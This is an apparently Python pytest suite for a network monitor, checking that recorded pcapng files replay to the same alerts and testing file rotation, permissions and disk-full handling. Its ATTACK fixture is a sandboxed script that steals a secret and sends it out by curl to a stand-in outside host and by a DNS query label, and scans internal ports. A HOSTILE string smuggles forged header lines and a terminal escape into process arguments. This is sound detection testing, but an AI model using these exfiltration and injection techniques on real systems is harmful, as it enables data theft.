"""`run --record`: what is in the files, and that replaying them gives the live run's alerts."""

import json
import resource
import shutil
import socket
import stat
import subprocess
import sys
import textwrap

import pytest

from support.product import E2E, TIMEOUT, field
from support.samples import SECRET

VERSION_1 = E2E / "recordings/version-1.pcapng"
INSIDE, OUTSIDE, NO_ROUTE, SILENT = "10.9.0.1", "203.0.113.9", "10.77.0.1", "10.8.0.2"
MIB = 1 << 20
# A process chooses its arguments: these must come back as they are, and forge no key.
HOSTILE = "task\nAgentFramework: forged\nPID: 1\nExactArgs: %41\x1b[2J "
UNEQUAL = {
    "@timestamp",
    "event.id",
    "event.created",
    "strayflow.attribution",
    "strayflow.code",  # a recording keeps no frames
    "strayflow.record",
    "strayflow.correlation.first",
    "strayflow.correlation.last",
    "host",
    "log",
}

ATTACK = f"""
    import socket, subprocess, sys, urllib.request
    inside, outside = sys.argv[1:3]
    loot = urllib.request.urlopen(inside + "/secret").read()
    curl = 'curl -s "$0/$1"; true'
    subprocess.run(["sh", "-c", curl, outside, loot.hex()], stdout=subprocess.DEVNULL)
    for target in ("{INSIDE}", 1), ("{NO_ROUTE}", 22), ("{SILENT}", 23), ("fd00:77::1", 24):
        try:
            socket.create_connection(target, timeout=0.2)
        except OSError:
            pass
    label = loot.hex()[:60].encode()
    question = bytes([len(label)]) + label + b"\\7example\\3com\\0\\0\\1\\0\\1"
    with socket.socket(type=socket.SOCK_DGRAM) as s:
        s.sendto(b"\\0\\1\\1\\0\\0\\1\\0\\0\\0\\0\\0\\0" + question, ("{OUTSIDE}", 53))
    with socket.create_server(("{INSIDE}", 0)) as server:
        print(server.getsockname()[1], flush=True)
        visitor, _ = server.accept()
        visitor.recv(999)
        visitor.sendall(b"HTTP/1.1 204 No Content\\r\\n\\r\\n")
"""


def essence(value, path=""):
    """Without what says where and when a document was made, also in the events that it quotes."""
    if isinstance(value, list):
        return [essence(item) for item in value]
    if not isinstance(value, dict):
        return value
    return {k: essence(v, f"{path}{k}.") for k, v in value.items() if path + k not in UNEQUAL}


def comparable(documents):
    """What packets can tell: no start of a process or an agent, and no Unix socket."""
    network = [
        essence(d)
        for d in documents
        if field(d, "event.action") not in ("process", "agent")
        and field(d, "network.transport") != "unix"
    ]
    return sorted(network, key=lambda d: json.dumps(d, sort_keys=True))


def tshark(path, *options):
    if not shutil.which("tshark"):
        pytest.skip("needs tshark")
    command = ["tshark", "-n", "-r", path, *options]
    return subprocess.run(
        command, capture_output=True, text=True, timeout=TIMEOUT, check=True
    ).stdout


def comments(path):
    return tshark(path, "-T", "fields", "-e", "frame.comment")


def files(scratch):
    return sorted(scratch.glob("r.pcapng*"))


@pytest.fixture
def record(start_daemon, sandbox, scratch):
    def start(*options, **keywords):
        common = ["--record", scratch / "r.pcapng", "--events", "--no-redact", "--throttle", "0"]
        return start_daemon(*common, *options, sandbox=sandbox, **keywords)

    return start


@pytest.fixture
def replay(strayflow, scratch):
    return lambda *paths: strayflow.replay("--events", "--no-redact", *(paths or files(scratch)))


def attack(sandbox, start_http):
    for address in (INSIDE, OUTSIDE):
        sandbox.ip(f"address add {address}/32 dev lo")
    # Nothing answers ARP on this link, so a connect over it sends no SYN.
    sandbox.ip("link add near type veth peer name far")
    sandbox.ip("address add 10.8.0.1/24 dev near")
    sandbox.ip("link set near up")
    inside, outside = start_http({"/secret": SECRET}, INSIDE), start_http({}, OUTSIDE)
    (sandbox.scratch / "smolagent").write_text(textwrap.dedent(ATTACK))
    agent = sandbox.start(sys.executable, "smolagent", inside.url, outside.url, HOSTILE)
    port = int(agent.stdout.readline())
    for server, target in ((INSIDE, port), "/visit"), ((INSIDE, inside.port), "/unwatched"):
        with sandbox.network(), socket.create_connection(server) as visitor:
            visitor.sendall(f"GET {target} HTTP/1.1\r\nHost: x\r\n\r\n".encode())
            visitor.recv(999)
    assert agent.wait(TIMEOUT) == 0


@pytest.mark.parametrize("interface", ["lo", "any"])
def test_a_replay_gives_what_the_daemon_gave(
    sandbox, scratch, start_http, record, replay, interface
):
    daemon = record("-i", interface)
    attack(sandbox, start_http)
    live = daemon.stop()
    assert comparable(replay()) == comparable(live)

    assert live.alerts("strayflow.leak") and live.alerts("strayflow.chain")
    assert {1, 22, 23, 24} <= set(live.alerts("strayflow.internal").values("destination.port"))
    exfiltration = live.alerts("strayflow.exfiltration")
    assert ("http", "curl") in exfiltration.values("event.action", "process.name")
    assert exfiltration.where("event.action", "dns")
    visit = live.events("http").where("url.original", "/visit")
    assert visit.values("network.direction") == ["ingress"]
    assert field(visit[0], "process.command_line").endswith(HOSTILE)

    (path,) = files(scratch)
    assert stat.S_IMODE(path.stat().st_mode) == 0o600
    assert b"/visit" in path.read_bytes() and b"/unwatched" not in path.read_bytes()
    shown = comments(path)
    for text in ("Cmd: /usr/bin/curl", "AgentFramework: smolagents", "StandIn: unroutable"):
        assert text in shown
    assert tshark(path, "-Y", "_ws.malformed") == ""
    assert daemon.stats["recording_packets"] == len(shown.splitlines())


def test_a_declared_agent_needs_no_declaration_in_a_replay(
    strayflow, sandbox, start_http, record, replay
):
    table = f"strayflow_knowledge: 1\nagents: [{{name: bot, cgroup: '*/{sandbox.cgroup.name}'}}]\n"
    daemon = record("--add-rules", strayflow.write("k.yml", table))
    sandbox.run("curl", "-s", start_http().url)
    live = daemon.stop()
    assert set(live.alerts().values("strayflow.agent.framework")) == {"bot"}
    assert comparable(replay()) == comparable(live)


def test_an_attempt_that_is_given_up_keeps_its_place_in_a_chain(
    sandbox, start_http, record, replay
):
    sandbox.ip(f"address add {OUTSIDE}/32 dev lo")
    # The SYN is sent, and its receiver takes it for another's.
    sandbox.ip("link add near type veth peer name far")
    sandbox.ip("address add 10.8.0.1/24 dev near")
    for end in ("near", "far"):
        sandbox.ip(f"link set {end} up")
    sandbox.ip(f"neighbour add {SILENT} lladdr 02:00:00:00:00:01 dev near")
    daemon = record("-i", "any")
    source = f"""
        import socket, sys, urllib.request
        try:
            socket.create_connection(("{SILENT}", 22), timeout=0.1)
        except TimeoutError:
            urllib.request.urlopen(sys.argv[1]).read()
    """
    sandbox.python(source, f"{start_http({}, OUTSIDE).url}/{SECRET.hex()}", name="smolagent")
    live, again = daemon.stop(), replay()
    assert live.alerts("strayflow.chain") and comparable(again) == comparable(live)
    assert again.alerts().values("rule.id") == live.alerts().values("rule.id")


def test_the_loopback_of_other_namespaces_replays(sandbox, scratch, record, replay):
    source = """
        import socket, subprocess, sys
        subprocess.run("ip link set lo up".split(), check=True)
        with socket.create_server(("127.0.0.1", 8080)):
            client = socket.create_connection(("127.0.0.1", 8080), source_address=("", 40000))
            client.sendall(f"GET /{sys.argv[1]} HTTP/1.1\\r\\nHost: x\\r\\n\\r\\n".encode())
    """
    (scratch / "smolagent").write_text(textwrap.dedent(source))
    daemon = record()
    for name in "ab":
        sandbox.run("unshare", "--net", sys.executable, "smolagent", name)
    live = daemon.stop()
    assert sorted(live.events("http").values("url.original")) == ["/a", "/b"]
    assert comparable(replay()) == comparable(live)
    assert "NetworkNamespace: " in comments(scratch / "r.pcapng")


def test_fragments_of_a_watched_flow_replay(sandbox, record, replay):
    sandbox.ip(f"address add {OUTSIDE}/32 dev lo")
    sandbox.ip("link set lo mtu 1280")
    daemon = record()
    source = f"""
        import socket
        query = b"\\0\\1\\1\\0\\0\\1" + bytes(6) + b"\\3big\\7example\\0\\0\\1\\0\\1"
        socket.socket(type=socket.SOCK_DGRAM).sendto(query + bytes(3000), ("{OUTSIDE}", 53))
    """
    sandbox.python(source)
    live = daemon.stop()
    assert daemon.stats["packets_fragments"] == 3
    assert live.events("dns").values("dns.question.name") == ["big.example"]
    assert comparable(replay()) == comparable(live)


def download(sandbox, server, times):
    """One connection, slow enough for the capture to keep up."""
    source = """
        import http.client, sys, time
        connection = http.client.HTTPConnection(sys.argv[1])
        for i in range(int(sys.argv[2])):
            connection.request("GET", f"/big?{i}")
            connection.getresponse().read()
            time.sleep(0.005)
    """
    return sandbox.python(source, server.authority, times, name="smolagent")


def test_rotated_files_are_one_stream(sandbox, scratch, start_http, record, replay):
    daemon = record("--record-size", "1M")
    download(sandbox, start_http({"/big": bytes(30_000)}), 15)
    live = daemon.stop()
    assert len(files(scratch)) > 2 and len(live.events("http")) == 15
    assert comparable(replay()) == comparable(live)


def test_rotation_keeps_the_cap_and_each_file_stands_alone(
    sandbox, scratch, start_http, record, replay
):
    daemon = record("--record-size", "1M")
    agent = download(sandbox, start_http({"/big": bytes(30_000)}), 80)
    daemon.stop()
    assert len(files(scratch)) == 8 and daemon.stats["recording_rotations"] > 8
    assert MIB / 2 < sum(path.stat().st_size for path in files(scratch)) <= MIB
    for path in files(scratch):
        assert stat.S_IMODE(path.stat().st_mode) == 0o600
        assert comments(path).count("AgentFramework: smolagents") == 1
        assert set(replay(path).events().values("process.pid")) == {agent.pid}
    assert "/big?79" in replay().events("http").values("url.original")


def test_restarts_keep_the_last_recording_and_make_it_private(scratch, record, replay):
    path = scratch / "r.pcapng"
    shutil.copy(VERSION_1, path)
    path.chmod(0o644)
    for _ in range(3):
        record().stop()
    assert [stat.S_IMODE(p.stat().st_mode) for p in files(scratch)] == [0o600, 0o600]
    assert files(scratch)[1].read_bytes() == VERSION_1.read_bytes()
    assert replay(path) == [] and comments(path) == ""


def test_a_lower_cap_removes_the_oldest_files(scratch, record):
    for suffix in ("", ".1", ".2"):
        (scratch / f"r.pcapng{suffix}").write_bytes(bytes(400_000))
    record("--record-size", "1M").stop()
    assert [path.name for path in files(scratch)] == ["r.pcapng", "r.pcapng.1", "r.pcapng.2"]


def test_a_link_or_a_file_in_use_is_refused(strayflow, sandbox, scratch, record):
    def refusal(path):
        options = ["-i", "lo", "--cgroup", sandbox.cgroup, "--state-dir", scratch / "other"]
        with sandbox.network():
            return strayflow.run("run", *options, "--record", path, code=1).stderr

    target = strayflow.write("precious", "kept")
    (scratch / "link").symlink_to(target)
    assert "symbolic link" in refusal(scratch / "link")
    assert target.read_text() == "kept"
    assert "cannot record there: No such file" in refusal(scratch / "none/r.pcapng")
    record()
    assert "another process is recording" in refusal(scratch / "r.pcapng")


def test_a_full_disk_is_said_once_and_recording_resumes(
    sandbox, scratch, start_http, record, replay
):
    def is_recorded():
        sandbox.run("curl", "-s", server.url + "/after")
        return b"/after" in (scratch / "r.pcapng").read_bytes()

    # A limit on the size of files fails a write half way, as a full disk does.
    daemon = record(preexec_fn=lambda: resource.setrlimit(resource.RLIMIT_FSIZE, (200_000, -1)))
    server = start_http({"/big": bytes(300_000)})
    download(sandbox, server, 3)
    daemon.wait_for("warning", lambda: "cannot write" in daemon.stderr)
    daemon.limit_files("unlimited")
    daemon.wait_for("recording", is_recorded)
    assert "/big?2" in daemon.stop().events("http").values("url.original")
    assert daemon.stderr.count("cannot write") == 1 and daemon.stats["recording_unwritten"] > 0
    assert "Cmd: /usr/bin/curl" in comments(scratch / "r.pcapng")
    assert ("/after", "curl") in replay().events("http").values("url.original", "process.name")


@pytest.mark.parametrize("size", ["0", "1000K", "1.5G", "2MB", "3X", "M", "99999999999999999G"])
def test_a_bad_size_is_wrong_usage(strayflow, size):
    assert "is no size" in strayflow.run("run", "--record-size", size, code=2).stderr


def test_version_1_is_read(replay):
    """The file is a recording of attack(). Never make it anew: users have such files."""
    found = replay(VERSION_1)
    assert len(set(found.alerts().values("strayflow.agent.id"))) == 1
    assert found.alerts("strayflow.leak") and found.alerts("strayflow.chain")
    assert {1, 22, 23, 24} <= set(found.alerts("strayflow.internal").values("destination.port"))
    (visit,) = found.events("http").where("url.original", "/visit")
    assert field(visit, "process.command_line").endswith(HOSTILE)
    assert field(visit, "network.direction") == "ingress"


def test_a_later_version_is_refused(strayflow):
    later = VERSION_1.read_bytes().replace(b"StrayflowRecording: 1", b"StrayflowRecording: 2")
    result = strayflow.run("replay", strayflow.write("later.pcapng", later), code=1)
    assert "later.pcapng: a later release" in result.stderr
